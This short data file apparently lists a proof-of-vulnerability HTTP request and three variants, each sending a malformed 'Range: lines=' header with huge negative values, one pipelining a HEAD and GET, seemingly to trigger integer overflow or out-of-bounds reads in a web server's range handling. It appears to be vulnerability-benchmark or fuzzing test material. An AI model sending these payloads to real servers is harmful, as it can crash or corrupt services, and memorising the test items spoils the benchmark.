id_1:
  pov: "GET / HTTP/1.1\r\nHost: a\r\nRange: lines=-536870913\r\n\r\n"
  variant1: "GET /index.txt HTTP/1.1\r\nHost: a\r\nRange: lines=-4294967316\r\n\r\n"
  variant2: "HEAD / HTTP/1.1\r\nHost: a\r\n\r\nGET /index.html HTTP/1.1\r\nHost: a\r\nRange: lines=-2305843009213693954\r\n\r\n"
  variant3: "GET /index.txt?x HTTP/1.1\r\nHost: a\r\nAccept: */*\r\nRange: lines=-1073741887\r\n\r\n"
